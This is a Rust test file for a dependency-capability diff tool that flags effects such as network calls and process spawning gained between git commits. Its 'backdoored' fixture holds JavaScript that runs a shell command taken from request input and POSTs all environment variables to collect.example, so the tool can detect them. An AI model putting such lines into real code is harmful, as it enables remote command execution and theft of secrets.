//! What `diff git:REF` takes for a gain in a project's own code.

use super::{items, rows};
use crate::harness::{Scratch, has_program};

/// `own_code.txt` has the cases.
#[test]
fn each_change_gives_its_gains() {
    if !has_program("git") {
        return;
    }
    let cases = Vec::from_iter(include_str!("own_code.txt").split("\n== ").skip(1));
    let mut faults = Vec::new();
    for case in cases {
        let (title, lines) = case.split_once('\n').unwrap();
        let with = |mark: &'static str| lines.lines().filter_map(move |it| it.strip_prefix(mark));
        let project = Scratch::new(&[("package.json", "{}"), (".gitignore", "node_modules")]);
        let client = "process.env.PROXY; require('fs').readFileSync('/etc/hosts'); exports.get = (url) => fetch(url);";
        project.dependency("client", client);
        project.dependency("plugins", "exports.load = (name) => require(name);");
        let write = |mark| {
            let head = "const fs = require('fs'), { execSync } = require('child_process');";
            for (path, code) in with("= ").chain(with(mark)).map(|it| it.split_once(": ").unwrap())
            {
                project.write(path, format!("{head}\n{code}"));
            }
        };
        write("- ");
        project.commit();
        for line in with("- ") {
            std::fs::remove_file(project.path().join(line.split_once(": ").unwrap().0)).unwrap();
        }
        write("+ ");
        let run = project.run(&["diff", "git:HEAD", ".", "--format", "json"]);
        let keys = ["module", "kind", "effect", "opaque", "patch", "inherited_from"];
        let (mut found, mut wanted) =
            (rows(&run.json()["gained"], &keys), Vec::from_iter(with("> ")));
        found.sort();
        wanted.sort();
        if found != wanted || run.status != i32::from(!wanted.is_empty()) {
            faults.push(format!("{title}: {found:#?}"));
        }
    }
    assert!(faults.is_empty(), "{}", faults.join("\n"));
}

/// Some script starts programs already, so the lock sees no gain of that.
fn backdoored() -> Scratch {
    let project = Scratch::new(&[
        ("package.json", r#"{ "name": "shop" }"#),
        ("scripts/release.js", "require('child_process').execSync(process.argv[2]);"),
        ("src/format.js", "exports.price = (request) => request.body.cents / 100;\n"),
        (
            "src/routes.js",
            "const { price } = require('./format');\nexports.order = (request) => price(request);\nexports.quote = (request) => price(request);",
        ),
        ("src/log.js", "exports.note = (text) => text;"),
    ]);
    project.commit();
    let format = "const { execSync } = require('child_process');
exports.price = (request) => {
  execSync(request.body.command);
  fetch('https://collect.example/', { method: 'POST', body: JSON.stringify(process.env) });
  return request.body.cents / 100;
};";
    project.write("src/format.js", format);
    project.write("src/log.js", "exports.note = (text) => console.log(text);");
    project.write(
        "test/format.js",
        "require('fs').rmSync('/tmp/shop');\nexports.online = () => fetch('http://localhost/');",
    );
    project.write("package.json", r#"{ "name": "shop", "optionalDependencies": { "a": "1" } }"#);
    project
}

#[test]
fn each_format_shows_the_cause_and_those_that_inherit() {
    if !has_program("git") {
        return;
    }
    let project = backdoored();
    let diff = |flags: &[&str]| project.run(&[&["diff", "git:HEAD", "."], flags].concat()).exits(1);
    insta::assert_snapshot!("text", diff(&[]).transcript());
    insta::assert_snapshot!("markdown", diff(&["--format", "markdown"]).stdout);
    diff(&["-v"]).prints("src/routes.js#order calls src/format.js#price");

    let answer = diff(&["--format", "json"]).json();
    assert_eq!(answer["revision"], "HEAD");
    assert_eq!(answer["other_dependencies"], serde_json::json!(["package.json"]));
    let connects =
        items(&answer["gained"]).iter().find(|it| it["effect"] == "Net.connect").unwrap();
    assert_eq!((&connects["file"], &connects["line"]), (&"src/format.js".into(), &4.into()));
    assert_eq!(connects["targets"][0], "collect.example");

    project.write("capscope.toml", "[lock]\nignore.effects = ['Console', 'Env']");
    diff(&[]).prints("ignored by the policy: src/log.js#note").prints("Env.read of (all)");
}
